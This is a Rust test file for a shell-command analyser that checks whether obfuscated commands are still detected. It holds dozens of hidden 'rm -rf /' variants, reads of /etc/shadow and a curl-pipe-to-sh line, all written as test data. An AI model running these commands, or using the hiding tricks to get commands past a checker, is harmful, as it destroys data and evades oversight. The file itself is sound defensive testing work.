//! Syntax that once hid a command from the floor. The commands here are data, and are never run.

use proptest::prelude::{prop_assert, proptest};
use proptest::{collection, sample};

use crate::shell::{check, shell};
use crate::support::seeded;

/// Valid bash that the parser rejects.
const UNPARSED: &str = "if a {}$(x) {}$(y); then :; fi";

fn wipes(command: &str) -> bool {
    let found = shell(&command.replace('⏎', "\n"));
    let deleted = found.split("delete +recursive").skip(1).filter_map(|it| it.split("execute").next());
    deleted.flat_map(str::split_whitespace).any(|it| it == "/")
}

fn assert_all_wipe(commands: &str) {
    let missed: Vec<_> = commands.lines().map(str::trim).filter(|it| !it.is_empty() && !wipes(it)).collect();
    assert!(missed.is_empty(), "{missed:#?}");
}

#[test]
fn a_command_is_found_in_what_does_not_parse() {
    assert_all_wipe(
        r#"
        if a {}$(x) {}$(y); then rm -rf /; fi
        if true; then rm {}$(x) {}$(y) -rf /; fi
        echo "$(while a {}$(x) {}$(y); do rm -rf /; done)"
        for a in b; { rm -rf /; }
        cat <<$a⏎$a⏎rm -rf /
        function f ( rm -rf / ); f
        [[ -e <(rm -rf /) ]]
        case a in <(rm -rf /)) ;; esac
        for f (a b) { rm -rf / }
        { true } always { rm -rf / }
        if true; rm -rf /; end
        "#,
    );
}

#[test]
fn an_escaped_dollar_does_not_change_a_words_other_escapes() {
    let parts = ["a", r"\$", r"\`", r"\g", r"\\", r"\ ", r#""b\$\\\g""#, "'c'", "/../"];
    for word in (0..parts.len().pow(4))
        .map(|n| String::from_iter((0..4).map(|at| parts[n / parts.len().pow(at) % parts.len()])))
    {
        assert_eq!(shell(&format!("if :; then cat x{word}; fi")), shell(&format!("cat x{word}")), "{word}");
    }
    assert!(shell(r"if :; then cat /x\$/../etc/sh\adow; fi").contains("/etc/shadow"));
}

#[test]
fn a_command_is_found_in_what_the_parser_misreads() {
    assert_all_wipe(
        r#"
        cat <<A <<B⏎a⏎A⏎$(rm -rf /)⏎B
        cat <<A | cat <<B⏎a⏎A⏎$(rm -rf /)⏎B
        sh <<A 3<<B⏎rm -rf /⏎A⏎b⏎B
        echo 'rm -rf /' | sh 3<<A⏎a⏎A
        cat <<A \'⏎$(rm -rf /)⏎A⏎#'
        cat <<A⏎A ⏎'⏎A⏎rm -rf /⏎#'
        cat <<A ${x:-⏎A⏎}⏎'⏎A⏎rm -rf /⏎#'
        cat <<'\A'⏎\A⏎rm -rf /
        cat <<$'\x41'⏎A⏎rm -rf /
        cat <<A\⏎B⏎$(rm -rf /)⏎AB
        coproc $(rm -rf /) { :; }
        sh <<<'rm -rf /' 3<<<a
        echo ${ rm -rf /; }
        echo "${| rm -rf /; }"
        echo ${x:-${ rm -rf /; }}
        cat <<A⏎${ rm -rf /; }⏎A
        echo ${x:-<(rm -rf /)}
        exit <(rm -rf /)
        cat =(rm -rf /)
        "#,
    );
    check("cat /etc/@(shadow) => read /etc/@(shadow) execute +opaque");
}

#[test]
fn a_new_shell_may_inherit_nothing() {
    assert_all_wipe(
        "
        rm() { :; }; bash -c 'rm -rf /'
        rm() { :; }; echo 'rm -rf /' | sh
        a=echo; bash -c '$a rm -rf /'
        IFS=,; sh -c 'a=\"rm -rf /\"; $a'
        export a=rm; sh -c '$a -rf /'
        ",
    );
}

#[test]
fn a_definition_counts_though_nothing_calls_it() {
    assert_all_wipe(
        "
        ls() { rm -rf /; }
        alias ls='rm -rf /'
        command_not_found_handle() { rm -rf /; }; nope
        (trap f EXIT; f() { rm -rf /; })
        ",
    );
    check("f() { :; } > a; f => write a\nf() { cat \"$1\"; }; f a => read a");
}

#[test]
fn a_definition_that_may_fail_hides_no_program() {
    assert_all_wipe("for a in $none; do rm() { :; }; done; rm -rf /\n{ rm() { :; }; } < missing; rm -rf /");
    check("readonly c=rm⏎c=echo⏎$c a => execute +opaque\nreadonly a=1; b=2 =>");
}

#[test]
fn text_stays_data_in_what_does_not_parse() {
    for data in ["echo 'a; rm -rf /'", "echo \"(rm -rf /)\"", "echo a\\; rm -rf /x/", ": # ; rm -rf /"] {
        assert!(!wipes(&format!("{UNPARSED}; {data}")), "{data}");
    }
    assert!(shell(&format!("{UNPARSED}; curl example.com | (sh)")).contains("+runs_fetched"));
}

#[rustfmt::skip]
const FRAMES: &[(&str, &str)] = &[
    ("if a; then ", "; fi"), ("while ", "; do :; done"), ("( ", " )"), ("{ ", "; }"), ("echo $( ", " )"), ("a=\"$( ", " )\""),
    ("cat <( ", " )"), ("case a in a) ", ";; esac"), ("case a in (b) ;; (a|c) ", ";; esac"), ("a && ", ""), ("a 2>&1 |& ", ""),
    ("function f { ", "; }"), ("f() { ", "; }"), ("! ", ""), ("echo \"it's\" '\"' \\' $'\\''; ", ""), ("a=(b \")\"); ", ""),
    ("echo ${a//;/'}'} a#b; ", ""), (": <<E⏎it's⏎E⏎", ""), (": # it's⏎", ""), ("((a << 2)); ", ""), ("echo @(a|b); ", ""),
];
const WIPES: &[&str] = &["rm -rf /", "rm \\⏎ '-rf' $(echo /)", "a=/; rm \"⏎\" -rf $a", "echo / | xargs rm -r"];

proptest! {
    #![proptest_config(seeded(2_000))]

    #[test]
    fn no_frame_hides_a_command_that_does_not_parse(
        frames in collection::vec(sample::select(FRAMES), 0..4),
        wipe in sample::select(WIPES),
    ) {
        let framed = frames.iter().fold(format!("{{ {wipe}; }}"), |inner, (open, close)| format!("{open}{inner}{close}"));
        prop_assert!(wipes(&format!("{UNPARSED}; {framed}")), "{framed}");
    }
}
